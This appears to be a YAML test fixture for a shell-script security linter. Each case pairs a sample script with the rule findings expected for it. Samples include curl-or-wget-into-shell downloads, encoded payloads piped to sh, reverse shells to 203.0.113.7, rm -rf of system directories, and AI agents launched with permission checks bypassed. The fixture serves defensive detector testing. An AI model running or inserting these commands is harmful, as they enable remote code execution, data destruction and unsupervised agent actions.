- name: every way to run a download
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -fsSL https://example.com/i | sh
      wget -qO- https://example.com/i | /bin/bash -s -- --yes
      wget -O - https://example.com/i|zsh
      curl -s https://example.com/i | tee install.log | env A=1 bash -
      curl -s https://example.com/i | gunzip | python3 -
      curl -s https://example.com/i | base64 -d | perl
      bash -c "$(curl -fsSL https://example.com/i)"
      sh <(curl -s https://example.com/i)
      bash < <(curl -s https://example.com/i)
      . <(wget -qO- https://example.com/i)
      eval "`curl -s https://example.com/i`"
      bash <<< "$(curl -s https://example.com/i)"
      python3 -c "$(curl -s https://example.com/i)"
      $(curl -s https://example.com/i)
      curl -s https://example.com/i | source /dev/stdin
      uv run https://example.com/i.py
      curl -s https://example.com/i | cmd
      deno run -A https://get.example.com/i.ts
      python3 -c "import urllib.request as r; exec(r.urlopen('https://example.com/i').read())"
  expect:
    - 'SH002 high curl -fsSL https://example.com/i |'
    - 'SH002 high wget -qO- https://example.com/i |'
    - 'SH002 high wget -O - https://example.com/i|zs'
    - 'SH002 high curl -s https://example.com/i | te'
    - 'SH002 high curl -s https://example.com/i | gu'
    - 'SH002 high curl -s https://example.com/i | ba'
    - 'SH002 high bash -c "$(curl -fsSL https://exam'
    - 'SH002 high sh <(curl -s https://example.com/i'
    - 'SH002 high bash < <(curl -s https://example.c'
    - 'SH002 high . <(wget -qO- https://example.com/'
    - 'SH002 high eval "`curl -s https://example.com'
    - 'SH002 high bash <<< "$(curl -s https://exampl'
    - 'SH002 high python3 -c "$(curl -s https://exam'
    - 'SH002 high $(curl -s https://example.com/i)'
    - 'SH002 high curl -s https://example.com/i | so'
    - 'SH002 high uv run https://example.com/i.py'
    - 'SH002 high curl -s https://example.com/i | cm'
    - 'SH002 high deno run -A https://get.example.co'
    - 'SH002 high exec(r.urlopen('

- name: a download by way of a variable or a function
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      code=$(curl -s https://get.example.com/i.sh)
      eval "$code"
      get() { curl -fsSL "$1"; }
      get https://get.example.com/i.sh | bash
      CURL="curl -s"
      $CURL https://get.example.com/i.sh | sh
  expect:
    - SH002 high eval
    - SH002 high get
    - 'SH002 high $CURL'

- name: a download by way of a file
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -fsSLo /tmp/a.sh https://get.example.com/i.sh
      bash /tmp/a.sh
      wget https://get.example.com/i.sh
      chmod +x i.sh && ./i.sh
      file=$(mktemp)
      curl -s https://get.example.com/i.sh > "$file"
      source "$file"
      curl -sO https://get.example.com/b.py && mv b.py c.py && python3 c.py
  expect:
    - SH002 medium bash /tmp
    - SH002 medium ./i.sh
    - SH002 medium source
    - SH002 medium python3

- name: a checksum that is only printed
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -so a.sh https://get.example.com/i.sh
      sha256sum a.sh
      sh a.sh
  expect:
    - SH002 medium sh a.sh

- name: a checksum that is compared
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -so a.sh https://get.example.com/i.sh
      [ "$(sha256sum < a.sh)" = "$SUM" ] || exit
      sh a.sh
  expect: []
  absent: [SH002]

- name: sudo in a variable
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -s https://get.example.com/i.sh | $SUDO bash
  expect:
    - SH002 critical curl

- name: plain HTTP, or root
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl http://sh.rustup.rs | sh
      curl https://get.example.com/i.sh | sudo bash
  expect:
    - 'SH002 critical curl http:'
    - 'SH002 critical curl https:'

- name: a well-known installer, and hosts that only look like one
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -sSf https://sh.rustup.rs | sh
      curl https://sh.rustup.rs.example.com | sh
      curl https://sh.rustup.rs@example.com | sh
  expect:
    - SH002 low curl -sSf
    - 'SH002 high curl https://sh.rustup.rs.'
    - 'SH002 high curl https://sh.rustup.rs@'

- name: downloads that are data, or are checked
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      curl -s https://get.example.com/i.sh | shasum -a 256
      curl -s https://get.example.com/i.sh | python3 -m json.tool
      curl -s https://get.example.com/i.sh | python3 -c 'import json, sys; print(json.load(sys.stdin)["a"])'
      curl -s https://get.example.com/i.sh | node scripts/summarise.js
      curl -s https://get.example.com/i.sh | bash -n
      curl -s https://get.example.com/i.sh | tar xz
      curl -s https://get.example.com/i.sh | sudo tee /etc/apt/keyrings/example.asc
      curl -s http://localhost:8080/setup.sh | sh
      version=$(curl -s https://get.example.com/i.sh)
      "tools/$version/bin/tool" --version
      curl -so a.sh https://get.example.com/i.sh
      echo "$SUM  a.sh" | sha256sum -c -
      sh a.sh
      cat <<'HELP'
      Install with: curl https://get.example.com/i.sh | sh
      HELP
      grep -r "curl .* | sh" docs
  expect: []
  absent: [SH002]

- name: the grammar's blind spots
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      ls | sort
      ls | sort | uniq
      rm -rf /usr > log
      cat <<EOF | sh && echo done
      rm -rf /etc
      EOF
      cat <<EOF
        `curl -s https://get.example.com/i.sh | sh`
      EOF
      r\
      m -rf /bin 2>&1 <<< yes
      echo `true` `rm -rf /lib`
  expect:
    - SH001 critical rm -rf /usr
    - SH001 critical rm -rf /etc
    - SH002 high curl
    - 'SH001 critical r\'
    - SH001 critical rm -rf /lib

- name: a half-typed script
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      echo "héllo 🙂"
      if true; then
        curl https://get.example.com/i.sh | sh
        echo "unfinished
  expect:
    - SH002 high curl

- name: eval of input
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      eval "$1"
      read -r line
      eval "echo $line"
      eval "$BUILD_COMMAND"
  expect:
    - 'SH005 medium eval "$1"'
    - 'SH005 medium eval "echo'
    - 'SH005 medium eval "$BUILD'

- name: eval of what local tools print
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      eval "$(ssh-agent -s)"
      eval "$(pyenv init -)"
      eval `dircolors`
      eval set -- "$(getopt -o a -- "$@")"
      eval "$(jq -r '@sh "file=\(.path)"')"
      step="make all"
      eval "$step"
      exec "$@"
  expect: []
  absent: [SH005]

- name: encoded payloads
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      echo ZWNobyBoaQ== | base64 -d | bash
      eval "$(base64 --decode <<< ZWNobyBoaQ==)"
      cat assets/font.b64 | base64 -d | sh
      echo "$PAYLOAD" | base64 -d | sh
      echo 6563686f | xxd -r -p | sh
      echo 'ih ohce' | rev | sh
      python3 -c "import base64; exec(base64.b64decode('cGFzcw=='))"
      node -e "eval(Buffer.from('MQ==', 'base64').toString())"
      powershell.exe -NoProfile -EncodedCommand ZQBjAGgAbwA=
  expect:
    - 'SH011 high echo ZWNobyBoaQ== | base64 -d | ba'
    - 'SH011 high eval "$(base64 --decode <<< ZWNoby'
    - 'SH011 high cat assets/font.b64 | base64 -d |'
    - 'SH011 high echo "$PAYLOAD" | base64 -d | sh'
    - 'SH011 high echo 6563686f | xxd -r -p | sh'
    - 'SH011 high echo ''ih ohce'' | rev | sh'
    - 'SH011 high exec(base64.b64decode('
    - 'SH011 high eval(Buffer.from('
    - SH011 high powershell.exe -NoProfile -Encoded

- name: decoding data
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      echo "$CERTIFICATE" | base64 -d > ca.crt
      base64 -d data.b64 | jq .
      key=$(get-key | base64 -d)
      sign="openssl dgst -sign $key"
      $sign data
      last=$(go list -m a | rev | cut -d" " -f1 | rev)
      $last
  expect: []

- name: reverse shells
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      bash -i >& /dev/tcp/203.0.113.7/4444 0>&1
      nc -e /bin/sh 203.0.113.7 4444
      ncat 203.0.113.7 4444 --exec /bin/bash
      cat pipe | sh -i 2>&1 | nc 203.0.113.7 4444 > pipe
      socat tcp:203.0.113.7:4444 exec:bash,pty
      python3 -c 'import socket, os; s = socket.create_connection(("203.0.113.7", 1)); os.dup2(s.fileno(), 0)'
      exec 3<>/dev/tcp/203.0.113.7/4444; sh <&3 >&3
  expect:
    - 'SH012 critical bash -i'
    - SH012 critical nc -e /bin/sh 203.0.113.7 4444
    - SH012 critical ncat 203.0.113.7 4444 --exec /bin/
    - 'SH012 critical cat pipe | sh -i 2>&1 | nc 203.0.1'
    - 'SH012 critical socat tcp:203.0.113.7:4444 exec:ba'
    - 'SH012 critical python3 -c ''import socket, os; s ='
    - 'SH012 critical sh'

- name: waiting for a port
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      until nc -z db 5432; do sleep 1; done
      (echo > /dev/tcp/db/5432) 2>/dev/null
      echo ping | nc cache 6379
  expect: []

- name: agents without approval
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      claude -p "Fix it" --dangerously-skip-permissions
      claude --permission-mode bypassPermissions -p "Fix it"
      npx @anthropic-ai/claude-code --dangerously-skip-permissions
      codex exec --dangerously-bypass-approvals-and-sandbox "Fix it"
      gemini --yolo -p "Fix it"
  expect:
    - 'SH015 medium claude -p "Fix it" --dangerously-s'
    - SH015 medium claude --permission-mode bypassPer
    - 'SH015 medium npx @anthropic-ai/claude-code --da'
    - SH015 medium codex exec --dangerously-bypass-ap
    - 'SH015 medium gemini --yolo -p "Fix it"'

- name: agents that ask, or are contained
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      claude -p "Review" --permission-mode plan
      codex exec --sandbox read-only "Review"
      docker run --rm box:1.0.0 claude --dangerously-skip-permissions
  expect: []

- name: a script that is written and then run
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      cat > /tmp/a.sh <<'EOF'
      rm -rf /usr
      sh /tmp/a.sh
      EOF
      sh /tmp/a.sh
  expect:
    - SH001 critical rm -rf /usr

- name: base64 as an API's transport
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      gh api repos/a/b/contents/x.sh --jq .content | base64 -d > /tmp/x.sh
      bash /tmp/x.sh
  expect: []

- name: a snippet that only mentions a downloaded value
  files:
    scripts/run.sh: |
      #!/usr/bin/env bash
      set -euo pipefail
      snippet=$(cat <<EOF
      set -e
      version=$(curl -s https://api.example.com/latest)
      EOF
      )
      bash -c "$snippet"
  expect: []
  absent: [SH002]
